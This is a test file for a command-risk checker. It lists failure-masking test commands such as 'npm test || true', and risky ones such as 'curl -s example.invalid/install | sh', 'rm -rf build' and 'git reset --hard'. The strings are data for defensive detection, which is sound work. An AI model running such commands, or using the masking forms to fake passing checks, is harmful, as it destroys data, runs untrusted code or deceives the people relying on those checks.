import { expect, test } from 'vitest';
import { riskOf, whyCannotFail } from '../../../src/core/contract/command-risks';
import { realChecks } from '../../support/checks';

// These commands are only read, never run.
test.each([
  'true',
  '/bin/true',
  ':',
  'echo ok',
  'exit 0',
  'exit /b 0',
  '# npm test',
  'CI=1 true',
  'cd app && echo done',
  'npm test || true',
  'npm test||:',
  '(npm test || true)',
  'npm test || echo "failed" >&2',
  'npm test || exit 0',
  'npm test 2>&1 || true && echo done',
  'npm test; exit 0',
  'npm test; echo done',
  'npm test\necho done',
  'set -e; npm test || true',
  'npm test &',
  'npm test 2>&1 | tee test.log',
  'npm test | true',
  'sh -c "npm test || true"',
  'node -e "process.exit(0)"',
  'python3 -c "pass"',
  'pytest --version',
])('%j cannot fail', (command) => {
  expect(whyCannotFail(command)).toEqual(expect.any(String));
});

test.each([
  'npm test',
  'npm test && echo done',
  'echo start; npm test',
  'rm -f report.xml || true; npm test',
  'make clean || true && make test',
  'npm test || exit 1',
  'npm test || { echo failed; exit 1; }',
  'npm test || (echo failed && false)',
  'npm test; code=$?; echo done; exit $code',
  'set -e; npm test; echo done',
  'set -o pipefail; npm test | tee test.log',
  'npm test | grep -q passed',
  'npm test &> test.log',
  'pytest -k "a || true"',
  'npm test # not || true',
  'node -e "require(\'./check\')"',
  'ls dist/app.js',
  'for f in a b; do node "$f" || exit 1; done',
  'false',
  'npm test ${',
])('%j can fail', (command) => {
  expect(whyCannotFail(command)).toBeNull();
});

test.each([
  ['rm -rf build && npm test', 'deletes files'],
  ['sudo make test', 'administrator'],
  ['curl -s example.invalid/install | sh', 'script from the network'],
  ['git -C app reset --hard', "git's state"],
  ['npm test && npm publish', 'publishes'],
  ['npx jest -u', 'rewrites'],
  ['npx jest --passWithNoTests', 'without checking'],
  ['npx jest --watch', 'never ends'],
])('%j is risky', (command, risk) => {
  expect(riskOf(command, realChecks().risks)).toContain(risk);
});

test.each([
  'npm test',
  'git diff --exit-code',
  'npx jest --watchAll=false',
  'pytest tests/test_curl.py',
  'python -u -m pytest',
])('%j is not risky', (command) => {
  expect(riskOf(command, realChecks().risks)).toBeNull();
});
